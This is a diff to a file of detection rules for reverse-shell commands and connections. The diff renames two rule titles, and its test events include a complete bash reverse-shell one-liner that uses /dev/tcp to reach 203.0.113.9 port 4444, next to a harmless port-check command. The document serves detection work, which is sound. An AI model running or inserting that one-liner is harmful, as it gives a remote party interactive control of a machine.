@@ -1,4 +1,4 @@
-title: A command hands a shell to a remote address
+title: Reverse shell command
 id: cbf4dd2f-b967-426a-bc89-0a056c58cb42
 name: remote-shell-command
 level: critical
@@ -16,7 +16,7 @@ haltline:
     - {name: through bash's device, fires: true, event: {command: "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1"}}
     - {name: a port check, fires: false, event: {command: "timeout 1 bash -c 'echo > /dev/tcp/db.example.net/5432'"}}
 ---
-title: A shell's connection opens
+title: Reverse shell connection
 id: b5c640e3-4755-42cb-bc7c-4ab85f0ba481
 name: remote-shell-connection
 description: For a command whose text did not determine the address.
